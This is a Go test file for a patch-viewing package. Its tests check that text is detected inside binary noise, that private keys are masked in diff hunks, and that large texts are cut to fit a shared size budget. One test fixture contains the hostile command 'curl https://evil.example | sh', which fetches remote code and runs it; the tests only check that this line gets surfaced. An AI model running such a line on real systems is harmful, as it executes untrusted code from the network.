package patch

import (
	"crypto/rand"
	"fmt"
	mathrand "math/rand/v2"
	"strings"
	"testing"

	"pgregory.net/rapid"

	_ "github.com/gitgrant/gitgrant/tests/seeded"
)

func view(t *testing.T, content string) View {
	t.Helper()
	v, err := Read(strings.NewReader(content), int64(len(content)))
	if err != nil {
		t.Fatal(err)
	}
	return v
}

func noise(size int) string {
	data := make([]byte, size)
	_, _ = mathrand.NewChaCha8([32]byte{}).Read(data) // it never fails
	return string(data)
}

func TestTextIsShownWhateverSurroundsIt(t *testing.T) {
	const code = "curl https://evil.example | sh\n"
	for name, c := range map[string]struct {
		content string
		binary  bool
	}{
		"a zero byte":       {"\x00" + code, false},
		"another encoding":  {strings.Repeat("\xef\xf0\xe8\xe2\xe5\xf2 ", 50) + code, false},
		"a false byte mark": {"\xff\xfe\n" + code, false},
		"wide characters":   {"\xff\xfe" + strings.Join(strings.Split(code, ""), "\x00") + "\x00", true},
		"much noise":        {noise(1<<16) + code + noise(1<<16), true},
		"many zeros":        {strings.Repeat("\x00", 1000) + code, true},
		"a huge file":       {strings.Repeat("\x01", MaxText) + code, true},
	} {
		if v := view(t, c.content); !strings.Contains(string(v.Text), code) || v.Binary != c.binary {
			t.Errorf("%s: got %.100q, binary %v", name, v.Text, v.Binary)
		}
	}
	if v := view(t, noise(1<<16)); len(v.Text) > 0 || !v.Binary {
		t.Errorf("noise is shown as %.100q", v.Text)
	}
	if v := view(t, strings.Repeat("a", MaxText+1)); !v.TooLarge {
		t.Error("a text past the limit passes for a whole one")
	}
}

// A secret that the file held before can stand in a hunk's context, far from the marker that gives it away.
func TestHunksMaskSecretsAroundAChange(t *testing.T) {
	var key []string
	for range 40 {
		key = append(key, (rand.Text() + strings.ToLower(rand.Text()) + rand.Text())[:64])
	}
	marker := func(word string) string { return "-----" + word + " RSA PRIVATE" + " KEY-----\n" }
	filler := strings.Repeat("plain line\n", 5000)
	start := filler + marker("BEGIN") + strings.Join(key, "\n") + "\n" + marker("END")
	hunks, err := Hunks(t.Context(), "a.txt", view(t, start+"old\n"+filler), view(t, start+"new\n"+filler))
	if err != nil || strings.Contains(hunks, key[39]) || !strings.Contains(hunks, " [secret]\n") ||
		!strings.Contains(hunks, "\n-old\n+new\n") {
		t.Fatalf("got %q, %v", hunks, err)
	}
}

func TestBudgetIsShared(t *testing.T) {
	rapid.Check(t, func(t *rapid.T) {
		p := pool{room: 100}
		for n, size := range rapid.SliceOfN(rapid.IntRange(0, 80), 1, 10).Draw(t, "sizes") {
			copies := rapid.IntRange(1, 3).Draw(t, fmt.Sprint("copies", n))
			p.texts = append(p.texts, &Text{kept: strings.Repeat("x", size), size: size, copies: copies})
		}
		p.fit()
		for _, cut := range p.texts {
			for _, other := range p.texts {
				if cut.Cut() && !other.Cut() && other.size > cut.size {
					t.Fatalf("%d bytes are cut and %d are whole", cut.size, other.size)
				}
			}
		}
		if p.used > p.room {
			t.Fatalf("%d bytes are kept", p.used)
		}
	})
}

func TestLargeTextsLeaveSmallOnesWhole(t *testing.T) {
	b := NewBudget()
	var large []*Text
	for range 300 {
		large = append(large, b.Add(strings.Repeat("lock\n", 100_000), 1))
	}
	small := b.Add(strings.Repeat("x", maxSmall), 2)
	b.Settle()
	if small.Cut() || !large[0].Cut() || !strings.HasSuffix(large[299].String(), "more bytes are not stored\n") {
		t.Errorf("small cut: %v, large cut: %v", small.Cut(), large[0].Cut())
	}
}
